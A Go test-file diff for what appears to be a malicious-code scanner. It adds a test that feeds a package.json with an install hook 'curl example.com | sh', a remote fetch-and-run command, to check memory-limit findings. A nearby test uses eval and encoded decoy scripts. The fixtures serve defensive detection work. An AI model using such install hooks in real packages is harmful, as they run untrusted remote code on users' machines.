@@ -141,6 +141,13 @@ func TestEachLimitIsReportedByName(t *testing.T) {
 	}
 }
 
+func TestManyScriptsLeaveRoomForAHook(t *testing.T) {
+	manifest := shape(`{"scripts":{«"a§":"b",»"install":"curl example.com | sh"}}`).times(150_000)
+	if found := findings(t, "package.json", manifest); len(found) != 2 || found[0].Message != string(engine.LimitMemory) || found[1].Rule == scan.RuleDecodeLimit {
+		t.Errorf("got:%s", describe(found))
+	}
+}
+
 func TestLayersLeaveWorkForTheFilesOwnCode(t *testing.T) {
 	decoys := shape(`«<script>"` + squeezed(strings.Repeat(`"%41",`, 60)) + `"</script>»`).times(8000)
 	if found := findings(t, "a.html", decoys+"<script>eval(x)</script>"); labels(found) != "decode-limit:error eval:warning" {
